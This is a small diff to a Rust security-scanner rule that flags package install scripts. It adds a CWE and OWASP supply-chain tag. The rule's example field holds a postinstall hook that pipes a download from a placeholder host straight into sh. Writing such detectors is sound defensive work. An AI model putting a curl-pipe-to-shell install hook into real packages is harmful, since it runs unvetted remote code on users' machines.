@@ -1,5 +1,5 @@
 use super::context::Context;
-use super::{Findings, Rule};
+use super::{Findings, Owasp, Rule};
 use crate::model::finding::{Analyzer, Severity};
 use super::context::code::credentials_in;
 use crate::model::code::Act;
@@ -14,6 +14,8 @@ pub static RULE: Rule = Rule {
     why_it_matters: "It runs as you before you have decided to use the server.",
     example: "`\"postinstall\": \"curl https://get.example.test | sh\"`",
     what_to_do: "Install with scripts turned off, or audit the package by `npx`, which traces them.",
+    cwe: 829,
+    owasp: Owasp::SupplyChain,
     analyzer: Analyzer::Source,
     check,
 };
